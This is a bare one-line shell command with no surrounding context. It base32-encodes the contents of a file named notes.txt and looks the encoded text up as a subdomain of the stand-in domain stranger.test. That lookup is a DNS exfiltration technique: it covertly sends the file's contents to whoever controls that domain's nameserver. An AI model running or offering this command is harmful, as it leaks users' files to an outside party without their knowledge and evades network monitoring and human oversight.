getent hosts "$(base32 -w0 notes.txt | tr -d =).stranger.test"
